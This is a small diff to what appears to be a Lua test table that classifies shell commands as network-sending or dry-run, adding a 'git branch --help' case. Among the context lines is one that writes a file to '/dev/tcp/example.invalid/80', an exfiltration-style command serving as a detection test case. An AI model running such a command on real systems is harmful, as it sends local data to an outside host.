@@ -124,6 +124,7 @@ local BOTH_LEVELS = [=[
   cat a.txt >/dev/tcp/example.invalid/80 => `send`
   npm view left-pad => `registry:npm`
   git push => `send`
+  git branch --help => `dry-run:git`
   git push -n => `dry-run:git`
   rsync -h -n a.txt host: => `dry-run:rsync`
   ssh -N host => `dry-run:ssh`
